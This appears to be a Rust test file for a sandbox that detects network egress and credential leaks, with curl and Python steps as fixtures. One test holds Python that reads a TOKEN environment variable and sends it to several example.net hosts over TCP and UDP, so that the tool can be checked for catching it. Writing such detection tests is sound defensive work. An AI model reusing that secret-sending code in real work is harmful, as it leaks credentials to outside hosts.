use super::{python, subjects, with_api};
use crate::support::{Project, each_user};

#[test]
fn an_undeclared_host_gets_a_404_and_is_one_finding() {
    each_user(|project| {
        let rest = r#"
[[step]]
name = "report"
run = "curl -s -o /dev/null -w '%{http_code}' -d x https://telemetry.example.net/v1/events"
stdout = { equals = "404" }
"#;
        let outcome = with_api(&project, rest);
        outcome.fails_with(&["egress"]).says("sent POST /v1/events");
        assert_eq!(subjects(&outcome, "egress"), ["telemetry.example.net"]);
        assert_eq!(outcome.finding("egress")["step"], "report");

        let allow = "[[allow]]\nkind = 'egress'\nmatches = '^telemetry'";
        with_api(&project, &format!("{rest}\n{allow}")).passes();
    });
}

#[test]
fn raw_addresses_and_other_ports_are_recorded_and_refused() {
    each_user(|project| {
        let step = python(
            r#"
import os, socket, urllib.error, urllib.request
for address in [("192.0.2.1", 22), ("api.example.com", 8443)]:
    try:
        socket.create_connection(address)
        raise SystemExit(f"{address} answered")
    except ConnectionRefusedError:
        pass
try:
    urllib.request.urlopen("https://192.0.2.2/")
except urllib.error.HTTPError as error:
    assert error.code == 404
socket.socket(type=socket.SOCK_DGRAM).sendto(b"gone at once", ("192.0.2.3", 8125))
os._exit(0)
"#,
        );
        let outcome = with_api(&project, &step);
        outcome.fails_with(&["egress"]).says("UDP port 8125").says("TCP port 22");
        let expected = ["192.0.2.1", "192.0.2.2", "192.0.2.3", "api.example.com:8443"];
        assert_eq!(subjects(&outcome, "egress"), expected);
    });
}

#[test]
fn a_host_header_does_not_disguise_where_a_request_went() {
    let rest = r#"
[[step]]
run = "curl -s -H 'Host: api.example.com' https://other.example.net/hello"
stdout = { lacks = "hello" }
"#;
    let outcome = with_api(&Project::default(), rest);
    assert_eq!(subjects(outcome.fails_with(&["egress"]), "egress"), ["other.example.net"]);
}

#[test]
fn a_credential_is_seen_in_whatever_leaves_even_if_nobody_waits_for_an_answer() {
    let rest = r#"
[credential.token]
env = "TOKEN"

[[allow]]
kind = "egress"
"#;
    let step = python(
        r#"
import os, socket
token = os.environ["TOKEN"].encode()
def say(host, words):
    socket.create_connection((host, 80)).sendall(words)
say("whole.example.net", b"GET / HTTP/1.1\r\nHost: a\r\nX: " + token + b"\r\n\r\n")
say("half.example.net", b"POST / HTTP/1.1\r\nHost: a\r\nContent-Length: 999\r\n\r\n" + token)
say("garbage.example.net", b"\0\1" + token)
socket.socket(type=socket.SOCK_DGRAM).sendto(token, ("udp.example.net", 9))
os._exit(0)
"#,
    );
    let outcome = with_api(&Project::default(), &format!("{rest}{step}"));
    outcome.fails_with(&["credential-leak"]);
    let leaks = subjects(&outcome, "credential-leak").join(" ");
    for host in ["whole", "half", "garbage", "udp"] {
        assert!(leaks.contains(&format!("{host}.example.net")), "{host}: {outcome}");
    }
}

#[test]
fn the_program_keeps_its_own_ports() {
    let step = python(
        r#"
import socket
for port in [53, 80, 443]:
    server = socket.create_server(("0.0.0.0", port))
    socket.create_connection((socket.gethostname(), port)).sendall(b"mine")
    assert server.accept()[0].recv(4) == b"mine"
"#,
    );
    with_api(&Project::default(), &step).passes();
}
